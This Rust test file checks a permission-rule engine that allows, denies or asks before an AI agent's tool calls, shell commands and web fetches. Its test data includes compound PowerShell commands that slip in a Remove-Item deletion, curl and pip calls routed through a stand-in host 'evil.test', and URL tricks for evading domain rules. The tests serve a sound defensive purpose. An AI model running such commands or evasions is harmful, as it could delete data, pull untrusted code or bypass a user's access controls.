//! Rules on tool names, parameters and hosts.

use crate::Bench;

const QUERY: &str = r#"mcp__db__query {"env":"prod"}"#;
const EXPLORE: &str = r#"Agent {"prompt":"look","subagent_type":"Explore","model":"opus"}"#;

#[test]
fn a_tool_is_named_by_glob_server_subject_or_parameter() {
    let cases = [
        ("*", QUERY),
        ("mcp__db", QUERY),
        ("mcp__*__que*", QUERY),
        ("mcp__db__query(env : pr*)", QUERY),
        ("Task(Explore)", EXPLORE),
        ("MCP__DB__QUERY", QUERY),
        ("mcp__my-db", r#"mcp__my_db__query {"env":"prod"}"#),
        ("mcp__my-db", r#"mcp__my-db__query {"env":"prod"}"#),
        ("Skill(ship)", r#"Skill {"skill":"/ship"}"#),
        ("WebSearch(*secret*)", r#"WebSearch {"query":"a secret"}"#),
        ("WebFetch(https://example.com/admin*)", "WebFetch https://example.com/admin/a"),
        ("WebFetch(example.com:8080)", "curl example.com"),
        ("Grep(output_mode:content)", r#"Grep {"pattern":"x","output_mode":"content"}"#),
        ("Bash(run_in_background:true)", r#"Bash {"command":"ls","run_in_background":true}"#),
        ("Agent(model:opus)", EXPLORE),
        ("Bash(timeout:1000)", r#"Bash {"command":"ls","timeout":1000}"#),
        ("Bash(timeout:*)", "timeout 5 ls"),
        ("Bash", r#"Monitor {"command":"ls"}"#),
        ("PowerShell(Remove-Item *)", r#"PowerShell {"command":"dir; remove-item x"}"#),
    ];
    for (rule, call) in cases {
        Bench::denying(&[rule]).expect("deny", &[call]);
    }
    Bench::denying(&["Bash"]).expect("allow", &[r#"PowerShell {"command":"dir"}"#]);
    Bench::denying(&["mcp__d", "mcp__db__query(env:dev)", "Agent(Plan)", "Bash(timeout:*)"])
        .expect("allow", &[QUERY, EXPLORE, r#"Bash {"command":"ls","timeout":1000}"#]);
}

#[test]
fn an_allow_glob_needs_a_literal_server() {
    for rule in ["mcp__db", "mcp__db__*", "mcp__db__que*"] {
        Bench::allowing(&[rule]).expect("allow allow-rule", &[QUERY]);
    }
}

#[test]
fn a_powershell_allow_rule_covers_no_compound_command() {
    Bench::allowing(&["PowerShell(Get-ChildItem *)"])
        .expect("allow", &[r#"PowerShell {"command":"Get-ChildItem src"}"#])
        .expect("ask", &[r#"PowerShell {"command":"Get-ChildItem src; Remove-Item x"}"#]);
}

#[test]
fn a_domain_matches_label_by_label() {
    let cases = [
        ("Example.COM.", "https://example.com.:8080/", "https://example.com@other.test/"),
        ("*.example.com", "https://a.b.example.com/", "https://example.com/"),
        ("example.*", "https://example.org/", "https://example.com.other.test/"),
    ];
    for (domain, inside, outside) in cases {
        Bench::allowing(&[&format!("WebFetch(domain:{domain})")])
            .expect("allow", &[&format!("WebFetch {inside}")])
            .expect("ask", &[&format!("WebFetch {outside}"), &format!("curl {inside}")]);
    }
}

#[test]
fn a_denied_domain_stops_commands_too() {
    Bench::denying(&["WebFetch(domain:example.com)"])
        .expect(
            "deny",
            &["curl example.com/x", "wget https://EXAMPLE.com", "git clone https://example.com/r"],
        )
        .expect("deny", &["curl http:/example.com", "WebFetch https:example.com/x"])
        .expect("ask", &["curl \"$URL\"", "git clone \"$URL\"", "WebFetch https://exam\tple.com"])
        .expect("allow", &["git clone example.com", "git clone file://example.com/r"])
        .expect("allow", &["curl other.test/example.com", "git fetch origin"]);
}

#[test]
fn a_denied_domain_is_no_proxy_or_registry() {
    Bench::denying(&["WebFetch(domain:evil.test)"])
        .expect("deny", &["curl -x evil.test:3128 a.test", "pip install -i https://evil.test/s x"])
        .expect("allow", &["curl -x other.test:3128 a.test", "npm config delete registry"]);
}

#[test]
fn a_rule_on_a_page_is_not_about_its_whole_site() {
    Bench::denying(&["WebFetch(https://example.com/private)"])
        .expect("deny", &["WebFetch https://example.com/private"])
        .expect("allow", &["WebFetch https://example.com/other"]);
}
